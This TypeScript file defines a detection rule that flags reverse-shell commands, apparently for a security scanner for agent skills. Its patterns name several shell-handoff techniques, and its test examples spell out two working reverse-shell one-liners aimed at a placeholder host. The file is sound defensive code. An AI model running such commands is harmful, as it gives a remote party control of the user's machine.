import { re } from "../../../base/regexp.ts";
import type { PatternRule } from "../../scan/patterns.ts";
import { ARGUMENTS, SHELL } from "./vocabulary.ts";

export const reverseShell: PatternRule = {
  id: "safety/reverse-shell",
  summary: "A command hands a shell to another machine.",
  explanation: "Whoever is at the other end can then do all that the agent's user can.",
  message: "This gives another machine a shell.",
  hint: "Remove it, or waive it for a skill whose purpose is authorised security testing.",
  patterns: [
    { at: "/dev/tcp/ /dev/udp/", before: /(?:>&|<>|-i {0,2}&?>) {0,2}/ },
    {
      at: "nc ncat netcat",
      needs: / -\w{0,4}[ec] |exec /,
      after: re` ${ARGUMENTS}(?<= )(?:-\w{0,4}[ec]|--(?:sh-)?exec) ["']?(?:\/bin\/)?(?:${SHELL}|cmd|powershell)\b`,
    },
    { at: "mkfifo", after: /[^\n]{0,120}sh -i[^\n]{0,40}\| ?(?:nc|ncat|openssl) / },
    { at: "socat", after: re` ${ARGUMENTS}exec:["']?(?:\/bin\/)?${SHELL}\b` },
    { at: "dup2", after: /\(\w{1,20}\.fileno\(\), ?[012]\)[\s\S]{0,200}?(?:\/bin\/(?:ba)?sh|pty\.spawn)/ },
  ],
  examples: () => ({
    fires: ["bash -i >& /dev/tcp/host.example/9 0>&1", "nc host.example 9 -e /bin/sh"],
    passes: ["nc -z localhost 5432", "echo > /dev/tcp/localhost/5432"],
  }),
};
